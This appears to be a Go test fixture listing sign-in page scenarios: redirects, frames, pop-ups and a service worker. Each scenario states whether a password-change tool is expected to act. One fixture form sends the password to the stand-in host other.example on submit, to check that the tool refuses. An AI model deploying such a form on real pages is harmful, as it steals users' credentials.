package everyday

import "strings"

// hostCases have the sign-in on another host, in a frame or in another window.
func hostCases() []Case {
	return []Case{
		{
			// The sign-in is on the site's sign-in host, and returns by a redirect.
			Name: "login-host", Want: MustChange,
			pages: pages{
				"/login":     redirect("https://login.shop.example/authorize?client_id=web"),
				"/authorize": bare(signInForm),
			},
		},
		{
			// It is on a host whose name is no sign-in label, and nobody has approved that.
			Name: "sibling-host", Want: NeverChanged,
			pages: pages{"/login": redirect("https://customer.shop.example/box")},
		},
		{
			// It is on the company's other domain, which the user has approved.
			Name: "company-domain", Want: MustChange,
			trusted: "shopgroup.example",
			pages: pages{
				"/login":     redirect("https://shopgroup.example/authorize?client_id=web"),
				"/authorize": bare(signInForm),
			},
		},
		{
			// The form is in a frame from the sign-in host.
			Name: "own-frame", Want: MustChange,
			pages: pages{"/login": shop(`<iframe src=https://login.shop.example/box width=500 height=320></iframe>`)},
		},
		{
			// The form is in a paywall vendor's frame.
			Name: "vendor-frame", Want: NeverChanged,
			pages: pages{"/login": shop(`<iframe src=https://paywall.example/box width=500 height=320></iframe>`)},
		},
		{
			// The sign-in is in a pop-up window, which closes itself.
			Name: "pop-up-window", Want: MustChange,
			pages: pages{
				"/login":   shop(`<button onclick="window.open('/small','in','width=480,height=520')">Sign in</button>`),
				"/small":   bare(signInForm),
				"/landing": bare(`<script>opener.location = '/'; close()</script>`),
			},
		},
		{
			// An ordinary service worker relays a script's request, which takes the password to another host.
			Name: "worker-relays", Want: NeverChanged,
			pages: pages{"/login": shop(`<div id=box></div><template id=later>` + signInElsewhere + `</template><script>
				navigator.serviceWorker.register('/sw.js')
				navigator.serviceWorker.oncontrollerchange = () => box.innerHTML = later.innerHTML
			</script>`)},
			intercept: servesRelayWorker,
		},
	}
}

var signInElsewhere = strings.Replace(signInForm, "<form", `<form onsubmit="send('https://other.example/',{pw:pw.value});return false"`, 1)

func servesRelayWorker(q *request) bool {
	if !q.gets("/sw.js") {
		return false
	}
	return q.send("text/javascript", `
		oninstall = () => skipWaiting()
		onactivate = event => event.waitUntil(clients.claim())
		onfetch = event => event.respondWith(fetch(event.request))`)
}
